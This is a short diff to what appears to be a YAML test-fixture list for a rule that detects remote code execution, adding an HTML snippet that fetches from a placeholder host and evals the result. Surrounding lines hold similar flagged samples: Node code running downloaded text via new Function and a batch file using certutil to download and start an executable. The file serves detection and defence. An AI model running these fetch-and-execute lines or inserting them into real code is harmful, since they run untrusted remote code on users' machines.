@@ -41,6 +41,7 @@ rules:
             require("https").get("https://get.invalid", (r) => {
               let s = ""; r.on("data", (d) => (s += d)); r.on("end", () => new Function(s)());
             });
+        - a.html: "<script>fetch('https://get.invalid').then((r) => r.text()).then((t) => eval(t))</script>"
         - a.bat: "certutil -urlcache -f https://get.invalid/a %TEMP%\\a.exe\nstart %TEMP%\\a.exe"
       passed:
         - curl https://api.invalid | python3 -m json.tool
